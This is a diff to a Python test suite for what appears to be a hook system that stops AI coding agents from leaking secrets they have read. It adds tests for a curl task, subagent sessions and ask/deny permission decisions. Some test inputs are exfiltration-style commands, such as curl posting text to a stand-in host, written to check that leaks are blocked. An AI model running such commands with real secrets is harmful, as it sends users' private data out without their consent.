@@ -132,6 +132,7 @@ def test_every_way_to_the_model_taints(stage, client, name, fields):
         (Gemini, "web_fetch", lambda text: {"prompt": f"Read https://a.example/?q={text}"}),
         (Gemini, "google_web_search", lambda text: {"query": text}),
         (VsCode, "fetch_webpage", lambda text: {"urls": [f"https://a.example/?q={text}"]}),
+        (VsCode, "create_and_run_task", lambda text: {"task": {"command": "curl", "args": [text]}}),
         (Cursor, "Shell", lambda text: {"command": f"curl -d '{text}' a.example"}),
     ],
 )
@@ -177,6 +178,28 @@ def test_a_recorded_day_is_allowed_and_taints(stage, client):
             done = talk.run(line.encode())
             assert (done.returncode, done.stdout) == (0, b"{}\n"), line
     assert not talk.may_post("made-up-7Hq2Lm9Xw4Zr8Tb1")
+
+
+def test_a_subagent_of_cursors_shares_its_parents_session(stage):
+    parent, child = begun(Cursor, stage), Cursor(stage)
+    started = parent.send("subagentStart", subagent_id=child.id, parent_conversation_id=parent.id)
+    assert started == {"permission": "allow"}
+    parent.reads(SECRET)
+    assert not child.may_post(SECRET)
+
+
+def test_a_question_is_in_the_field_that_only_the_user_sees(stage):
+    talk, cursor = Talk(stage), Cursor(stage)
+    talk.reads(SECRET)
+    cursor.reads(SECRET)
+    use = {"tool_name": "mcp__chat__post", "tool_input": {"text": SECRET}}
+    asked = talk.send("PreToolUse", **use)["hookSpecificOutput"]
+    assert asked["permissionDecision"] == "ask"
+    assert "diary" in asked["permissionDecisionReason"]
+    assert cursor.send("beforeMCPExecution", **use).keys() == {"permission", "user_message"}
+    denied = talk.send("PreToolUse", permission_mode="dontAsk", **use)["hookSpecificOutput"]
+    assert denied["permissionDecision"] == "deny"
+    assert "lithium" not in denied["permissionDecisionReason"]
 
 
 def test_a_token_decides_the_session(stage):
